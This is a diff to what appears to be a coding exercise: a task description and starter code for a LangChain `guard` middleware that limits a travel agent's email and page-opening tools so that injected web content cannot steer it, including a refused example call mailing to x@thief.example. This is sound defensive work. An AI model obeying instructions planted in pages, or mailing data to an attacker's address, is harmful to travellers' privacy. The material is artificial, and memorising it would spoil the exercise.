@@ -2,12 +2,15 @@
 
 Our filter looks for one phrase, and attackers have stopped using it. The model in the checks does whatever a
 page says. Replace the body of `guard`: let results through unchanged, and judge the calls. To refuse a call,
-answer it with an error result and do not run it. Its arguments have not been validated, and may be missing.
+answer it with an error result that has the tool's `name`, and do not run it. Its arguments have not been
+validated: one that is missing, null or a list must not end the run.
 
 1. Run `send_email` only if its `to` is exactly an address that the traveller wrote, in any of their messages.
 2. Run `open_page` only if its `url` is on our own site, which means that it begins with `SITE` and a slash.
 3. Always run the tools in `HARMLESS`. Run any other tool, including those that you have never heard of, only
-   while no result from a tool in `UNTRUSTED` is anywhere in the conversation.
+   while every result in the conversation is from a tool in `TRUSTED`. A result with no name is not.
+
+Step 1 cannot tell why an address was written: one in a spam message that the traveller quotes is allowed too.
 
     traveller: "Find the luggage rules and mail them to li@mail.example."
     after the search:  send_email(to="li@mail.example") runs, send_email(to="x@thief.example") is refused
@@ -20,13 +23,15 @@ from langchain.agents.middleware import ToolCallRequest, wrap_tool_call
 from langchain.messages import AnyMessage, HumanMessage, ToolMessage
 
 SITE = "https://rail.example"
-UNTRUSTED = {"search", "open_page"}  # our own site carries reviews, which anyone can write
+TRUSTED = {"my_orders", "send_email"}  # not open_page: our own site has reviews, which anyone can write
 HARMLESS = {"search", "my_orders"}
 
 
 def addresses_in(text: str) -> list[str]:
-    """The email addresses in a text."""
-    return re.findall(r"[\w.+-]+@[\w-]+(?:\.[\w-]+)+", text, flags=re.ASCII)
+    """The email addresses in a text. It takes whole words, since part of an address is someone else's."""
+    words = re.split(r'[\s<>(),;:"\u3000-\u9fff\uff00-\uffef]', text)  # the ranges are Chinese text
+    words = [word.strip(".?!'\u2018\u2019\u201c\u201d") for word in words]  # the codes are curly quotes
+    return [word for word in words if re.fullmatch(r"[^@]+@[^@]+", word)]
 
 
 @wrap_tool_call
